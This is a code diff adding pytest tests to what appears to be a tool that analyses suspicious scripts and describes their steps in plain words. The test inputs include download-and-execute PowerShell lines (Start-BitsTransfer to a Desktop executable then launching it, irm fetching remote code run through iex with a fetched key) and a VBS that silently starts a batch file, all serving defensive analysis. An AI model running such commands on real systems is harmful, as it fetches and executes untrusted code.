@@ -489,3 +489,20 @@ def test_a_registry_value_names_the_file_that_fills_it():
 )
 def test_an_encoded_quote_ends_only_a_url_that_one_opens(text, urls):
     assert [each.value for each in examined(text).indicators] == urls
+
+
+def test_a_start_that_is_seen_leaves_out_the_guesses_at_it():
+    folder = "$to = [Environment]::GetFolderPath('Desktop')"
+    steps = told(f'{folder}; Start-BitsTransfer -Source {URL} -Destination "$to\\v.exe"; ii "$to\\v.exe"')
+    assert steps[1:] == ["Starts <Desktop folder>\\v.exe, the file from step 1"]
+
+
+def test_what_is_run_is_the_latest_reply_that_goes_into_it():
+    text = f"$key = irm {URL}; $code = irm {URL}2; $known = $key.Trim(); iex ($code.Trim() -replace $known)"
+    assert "what it gets in step 2" in told(text)[-1]
+
+
+@pytest.mark.parametrize(("start", "shown"), [("Data", "…Data"), ("C:\\Data", "C:\\Data")])
+def test_a_path_with_no_root_in_an_unread_script_is_shown_as_a_piece(start, shown):
+    script = f'Set s = CreateObject("WScript.Shell")\nb = "{start}\\b.bat"\ns.Run a & b, 0'
+    assert f"starts {shown}\\b.bat" in " ".join(told(f"Set-Content C:\\Data\\a.vbs '{script}'"))
